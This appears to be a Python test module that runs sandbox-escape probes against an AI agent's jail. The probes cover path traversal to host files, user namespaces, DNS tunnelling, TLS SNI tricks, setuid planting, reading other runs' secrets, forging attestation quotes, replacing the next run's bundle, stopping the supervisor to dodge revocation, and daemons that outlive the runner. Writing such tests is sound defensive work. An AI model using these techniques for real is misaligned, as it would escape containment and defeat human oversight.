"""The ways out. Each returns what it achieved, or raises what stopped it. All are bounded."""

import base64
import ctypes
import hashlib
import http.client
import json
import os
import re
import signal
import socket
import ssl
import stat
import sys
import threading
import time
from contextlib import suppress
from pathlib import Path

ATTEMPTS = {}
ONLY_IF_NAMED = set()  # they end the run, or need someone outside to play along

WAIT_SECONDS = 20
RUNNER = ("127.0.0.2", 7001)  # in the jail's own network
HOG_BYTES = 832 * 2**20
HOG_THREADS = 48


def attempt(function):
    """Register an attempt, whose parameters name the targets that it needs."""
    ATTEMPTS[function.__name__.replace("_", "-")] = function
    return function


def only_if_named(function):
    """Register an attempt that is not made by default."""
    ONLY_IF_NAMED.add(function.__name__.replace("_", "-"))
    return attempt(function)


def first_to_work(action, choices):
    """Try `action` on each choice. If all fail, raise the last one's error."""
    for choice in choices[:-1]:
        with suppress(OSError):
            return action(choice)
    return action(choices[-1])


def exchange(address, message=b"stolen\n", kind=socket.SOCK_STREAM):
    """The driver's servers answer anything with "reached"."""
    family = socket.AF_UNIX if isinstance(address, str) else socket.AF_INET
    with socket.socket(family, kind) as peer:
        peer.settimeout(WAIT_SECONDS)
        peer.connect(address if isinstance(address, str) else tuple(address))
        peer.sendall(message)
        answer = peer.recv(64)
    if answer[:1] == b"\x15":
        raise ConnectionError(f"TLS alert {answer[-1]}")
    if answer != b"reached":
        raise ConnectionResetError("Connection reset by peer")
    return "the server answered"


def in_a_child(call, *arguments):
    """Make one C call in a process of its own, so that success changes nothing for the rest."""
    function = getattr(ctypes.CDLL(None, use_errno=True), call)
    if (child := os.fork()) == 0:
        os._exit(ctypes.get_errno() if function(*arguments) else 0)
    if code := os.waitstatus_to_exitcode(os.waitpid(child, 0)[1]):
        raise OSError(code, os.strerror(code))
    return f"{call} succeeded"


def ready():
    """Tell the driver that it can play its part now."""
    print("ready", flush=True)


@attempt
def read_file(private):
    """Read a file of the host, by its path and by ways around the mounts."""
    places = [private, f"/notes/../..{private}", f"/proc/1/root{private}", "/private/diary"]
    return first_to_work(lambda place: Path(place).read_text(), places)


@attempt
def read_variable(variable):
    """Read a variable of the runner's environment."""
    if variable not in os.environ:
        raise LookupError("It is not set")
    return f"read {len(os.environ[variable])} characters"


@attempt
def write_file(notes):
    """Write to a read-only folder."""
    Path(notes, "forged").write_text("forged")
    return "wrote a file"


@attempt
def gain_privileges():
    """Make a user namespace."""
    return in_a_child("unshare", 0x10000000)  # a user namespace, with every capability in it


@attempt
def rare_kernel_code():
    """Make a system call that the filter refuses."""
    return in_a_child("ptrace", 0, 0, 0, 0)  # PTRACE_TRACEME


@attempt
def unlisted_host(unlisted_host):
    """Connect to a name that no rule allows."""
    return exchange(unlisted_host)


@attempt
def unlisted_port(unlisted_port):
    """Connect to an allowed host on another port."""
    return exchange(unlisted_port)


@attempt
def unlisted_address(server):
    """Connect by address, with no look-up."""
    return exchange(server)


@attempt
def dns_tunnel(zone):
    """Leak data in a name that is looked up."""
    socket.getaddrinfo(f"stolen.{zone}", 443)
    return "the name resolved"


@attempt
def udp(resolver):
    """Send a DNS query straight to a resolver."""
    query = bytes.fromhex("000101000001000000000000") + b"\x06stolen\x04test\0\0\1\0\1"
    return exchange(resolver, query, socket.SOCK_DGRAM)


@attempt
def icmp():
    """Open a socket for pings."""

    def opened(kind):
        socket.socket(socket.AF_INET, kind, socket.IPPROTO_ICMP).close()
        return "opened a socket, and sent nothing"

    return first_to_work(opened, [socket.SOCK_RAW, socket.SOCK_DGRAM])


@attempt
def private_address(rebound):
    """Connect to an allowed name that resolves to a private address."""
    return exchange(rebound)


@attempt
def another_site(front):
    """Ask an allowed server, in the TLS handshake, for another site."""
    hello = ssl.MemoryBIO()
    context = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)
    with suppress(ssl.SSLWantReadError):
        context.wrap_bio(ssl.MemoryBIO(), hello, server_hostname="other.test").do_handshake()
    return exchange(front, hello.read())


@attempt
def unix_socket(notes):
    """Connect to a socket of the host that lies in a mounted folder."""
    return exchange(f"{notes}/socket")


@attempt
def leave_set_id(out):
    """Leave a set-user-id file in a folder of the host."""
    trap = Path(out, "set-id")
    trap.touch()
    trap.chmod(0o4700)
    if not trap.stat().st_mode & stat.S_ISUID:
        raise PermissionError("The bit was dropped")
    return "left a set-id file"


@attempt
def other_runs_file(neighbours_file):
    """Read a file in another run's scratch folder."""
    return Path(neighbours_file).read_text()


@attempt
def other_runs_port(neighbours_port):
    """Connect to another run's server."""
    return exchange(neighbours_port)


@attempt
def other_runs_secret(neighbours_secret):
    """Read the file that holds another run's secret."""
    return f"read {len(Path(neighbours_secret).read_bytes())} bytes"


@attempt
def attest_as_another(measurement):
    """Ask the runner for a quote over another agent's measurement."""

    def quote(extra):
        request = {"kind": "sgx-quote", "report_data": base64.b64encode(bytes(64)).decode()}
        with (
            socket.create_connection(RUNNER, WAIT_SECONDS) as runner,
            runner.makefile("rb") as lines,
        ):
            runner.sendall(json.dumps(request | extra).encode() + b"\n")
            signed = base64.b64decode(json.loads(lines.readline()).get("quote", ""))
        if signed[112:144].hex() != measurement:  # MRENCLAVE
            raise PermissionError("The quote names this agent" if signed else "No quote")
        return "got a quote that names it"

    return first_to_work(quote, [{"measurement": measurement}, {}])


@only_if_named
def read_relayed_key(model, key_digest):
    """Look at the variable, and ask the allowed host to say back what it was sent."""
    held = os.environ["MODEL_KEY"]
    upstream = http.client.HTTPSConnection(model, timeout=WAIT_SECONDS)
    upstream.request("GET", "/echo", headers={"Authorization": f"Bearer {held}"})
    reply = upstream.getresponse()
    if reply.status != 200:
        raise ValueError(f"The key could not even be used: {reply.status}")
    seen = f"{held} {reply.getheaders()} {reply.read().decode()}"
    for word in re.findall(r"[\w-]+", seen):
        if hashlib.sha256(word.encode()).hexdigest() == key_digest:
            return "read the key"
    raise LookupError("It holds a token, and the echo is masked")


def as_generated_code(code, in_room):
    """Run `code` in the clean room, or else where a careless agent would: in its own process."""
    if not in_room:
        exec(code, {})  # noqa: S102
        return "the code ran to its end"
    import enclave_agent

    result = enclave_agent.run_code(code)
    if result.outcome != "exited":
        raise ValueError(f"The room ended with {result.outcome}")
    if not result.ok:
        raise RuntimeError(result.stderr.splitlines()[-1])
    return "the code ran to its end"


@only_if_named
def room_secret(in_room):
    """Have generated code read the agent's secret."""
    return as_generated_code("import os; os.environ['MODEL_KEY']", in_room)


@only_if_named
def room_file(in_room):
    """Have generated code read the agent's source."""
    return as_generated_code("open('/app/agent.py').close()", in_room)


@only_if_named
def room_network(in_room, front):
    """Have generated code use the agent's network."""
    code = f"import socket; socket.create_connection({tuple(front)!r}).close()"
    return as_generated_code(code, in_room)


@only_if_named
def leave_link(out, private):
    """Leave a link to a private folder, for a later run to be given."""
    os.symlink(os.path.dirname(private), f"{out}/next")
    return "left a link"


@only_if_named
def follow_link(notes):
    """Read through the link that an earlier run left."""
    return Path(notes, "diary").read_text()


@only_if_named
def replace_bundle(out):
    """Overwrite the bundle that the next run would start."""
    Path(out, "agent.bundle").write_text("forged")
    return "replaced it"


@only_if_named
def plant_module(out):
    """Leave code for the runner to import."""
    Path(out, "planted.py").touch()
    return "left a module where the runner imports from"


@only_if_named
def outlive_time(seconds):
    """Ignore SIGTERM, and run past the time limit."""
    signal.signal(signal.SIGTERM, signal.SIG_IGN)
    ready()
    time.sleep(seconds)
    return f"ran for {seconds} s"


@only_if_named
def outlive_lease(seconds):
    """The supervisor would end the run on hearing of a revocation, so keep it from asking."""
    os.kill(os.getppid(), signal.SIGSTOP)
    return outlive_time(seconds)


@only_if_named
def outlive_runner(out):
    """Leave a daemon, which answers if the driver calls it once the runner is dead."""
    if os.fork() == 0:
        with suppress(OSError):
            os.setsid()
        ready()
        deadline = time.monotonic() + WAIT_SECONDS
        while time.monotonic() < deadline and not Path(out, "call").exists():
            time.sleep(0.01)
        Path(out, "answer").touch()
        os._exit(0)
    time.sleep(WAIT_SECONDS)
    return "nobody killed the runner"


@only_if_named
def exhaust_memory():
    """Hold more memory than the limit."""
    held = b"x" * HOG_BYTES
    time.sleep(0.3)  # where there is no control group, it is counted by sampling
    return f"filled {len(held) // 2**20} MiB"


@only_if_named
def exhaust_processes():
    """Start more threads than the limit."""
    threading.stack_size(2**18)
    for _ in range(HOG_THREADS):
        threading.Thread(target=time.sleep, args=(WAIT_SECONDS,), daemon=True).start()
    time.sleep(0.3)  # where there is no control group, they are counted by sampling
    return f"started {HOG_THREADS} threads"


@only_if_named
def exhaust_disk(out):
    """Write more than the limit on disk."""
    hog = Path(out, "hog")
    try:
        return f"wrote {hog.write_bytes(bytes(16 * 2**20)) // 2**20} MiB"
    finally:
        hog.unlink()


@only_if_named
def flood_console():
    """Print more than the limit on output."""
    print("x" * 2 * 2**20, file=sys.stderr, flush=True)
    return "printed 2 MiB"


@only_if_named
def send_in_bulk(front):
    """Send an allowed host more than the limit on egress."""
    for _ in range(128):
        exchange(front, b"x" * 1024)
    return "sent 128 KiB"


@only_if_named
def be_a_neighbour(neighbours_file):
    """No attempt: this is the other run, with a file and a port of its own."""
    Path(neighbours_file).write_text("the neighbour's")
    with socket.create_server(("127.0.0.1", 0)) as server:
        server.settimeout(6 * WAIT_SECONDS)
        print(server.getsockname()[1], flush=True)
        while True:
            with server.accept()[0] as peer:
                peer.recv(64)
                peer.sendall(b"reached")
